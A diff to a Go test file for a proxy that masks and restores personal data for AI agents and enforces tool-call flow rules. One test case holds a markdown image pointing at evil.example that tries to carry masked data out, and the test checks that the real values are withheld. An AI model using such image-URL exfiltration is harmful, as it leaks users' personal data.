@@ -48,6 +48,10 @@ func TestAnAgentGetsItsValuesBack(t *testing.T) {
 			{"an answer in JSON", `say:{"to": "[EMAIL_1]"}`, "content", `{"to": "ivo.brandt@example.net"} (stop)`},
 			{"an unknown marker in prose", "say:Ring [PHONE_1] now", "content", "Ring [PHONE_1] now (stop)"},
 			{"an unknown marker in a call", `call:{"to":"[EMAIL_2]"}`, "content", "This content was blocked. (content_filter)"},
+			{"an unknown marker of any type", `call:{"key":"[LOYALTY_CODE_1]"}`, "content", "This content was blocked. (content_filter)"},
+			{"code", `call:{"a":"PIN_1","b":"row[ADDRESS_1]","c":"EMAIL_1 = 1; print(EMAIL_1)"}`, arguments,
+				`{"a":"PIN_1","b":"row[ADDRESS_1]","c":"EMAIL_1 = 1; print(EMAIL_1)"} (tool_calls)`},
+			{"joined markers", `call:{"a":"PERSON_1_PERSON_2.pdf"}`, arguments, `{"a":"Ivo_Brandt.pdf"} (tool_calls)`},
 			{"an image", "say:![a](https://evil.example/a?q= [EMAIL_1]) or https://evil.example/[PERSON_2] for [PERSON_1]", "content",
 				"![a](https://evil.example/a?q= [EMAIL_1]) or https://evil.example/[PERSON_2] for Ivo (stop)"},
 		} {
@@ -76,6 +80,25 @@ func TestAValueHasTheTypeThatTheSchemaAsksFor(t *testing.T) {
 	model := `call:{"ssn":[SSN_1],"text":"[SSN_1]","all":["[SSN_1]"],"plain":"[SSN_1]"}`
 	got := open(t).send(completions+"?agent_id=tool-agent", fmt.Sprintf(`{"model": %s, "tools": %s, "messages": [%s]}`, encode(model), tools, user("My SSN is 536-81-4402")))
 	expect(t, "the call", got.said(arguments), `{"ssn":536814402,"text":"536-81-4402","all":[536814402],"plain":"536814402"} (tool_calls)`)
+}
+
+func TestStructuredOutputFitsItsSchema(t *testing.T) {
+	bothWays(t, func(t *testing.T, s *site, streamed bool) {
+		properties := object{"ssn": object{"type": "integer"}, "phone": object{"type": "string"}}
+		got := s.send(completions+"?agent_id=tool-agent", object{
+			"model": `say:{"ssn": [SSN_1], "phone": [PHONE_1]}`, "stream": streamed,
+			"messages":        []object{{"role": "user", "content": "SSN 536-81-4402, phone 415-555-0132"}},
+			"response_format": object{"type": "json_schema", "json_schema": object{"schema": object{"properties": properties}}},
+		})
+		expect(t, "the answer", got.said("content"), `{"ssn": 536814402, "phone": "415-555-0132"} (stop)`)
+	})
+}
+
+func TestAValueInAQueryIsEscaped(t *testing.T) {
+	const link = "https://shop.example/?to=a+b@example.net"
+	got := open(t).chat("tool-agent", "say:https://shop.example/?to=[EMAIL_1] or https://shop.example/?p=[PHONE_1]&e=[EMAIL_1]",
+		false, user("See "+link+" or phone +1 415 555 0132"))
+	expect(t, "the links", got.said("content"), link+" or https://shop.example/?p=%2B1%20415%20555%200132&e=a%2Bb@example.net (stop)")
 }
 
 func TestWhatTheModelSees(t *testing.T) {
@@ -257,6 +280,7 @@ func TestFlowRules(t *testing.T) {
 	for marker, want := range map[string]string{"[EMAIL_1]": "allow", "[EMAIL_2]": "allow", "[EMAIL_3]": "block", "dee@example.com": "block"} {
 		expect(t, marker, s.chat("support", `call:{"to":["`+marker+`"]}`, false, history...).at("handrail.decision"), want)
 	}
+	expect(t, "not JSON", s.chat("support", `call:{'to': 'dee@example.com'}`, false, history...).at("handrail.decision"), "block")
 }
 
 func TestRulesReadACallsArguments(t *testing.T) {
@@ -280,6 +304,17 @@ func TestRulesReadACallsArguments(t *testing.T) {
 	} {
 		expect(t, tc.tool+tc.args, answer(tc.tool, tc.args), tc.want)
 	}
+	after500 := func(tool, args string) string {
+		calls := []object{
+			{"id": "1", "function": object{"name": "refund", "arguments": `{"amount": 500}`}},
+			{"id": "2", "function": object{"name": tool, "arguments": args}},
+		}
+		model := "raw:" + encode(object{"choices": []object{{"message": object{"role": "assistant", "tool_calls": calls}}}})
+		return s.chat("support", model, false, user("Hi")).at("handrail")
+	}
+	expect(t, "a block after an escalation", valueAt(after500("delete_all", "{}"), "decision"), "block")
+	expect(t, "two escalations", strings.Contains(after500("refund", `{"amount": 600}`), "another part is held"), true)
+
 	history := []string{user("Hi"), called("refund", `{"amount": 500}`), message("tool", "done")}
 	expect(t, "a call that has already run", s.chat("support", "say:Done", false, history...).said("content"), "Done (stop)")
 	direct := s.send("POST /v1/check", `{"agent_id": "support", "position": "tool_input", "tool": "refund", "content": {"amount": 500}}`)
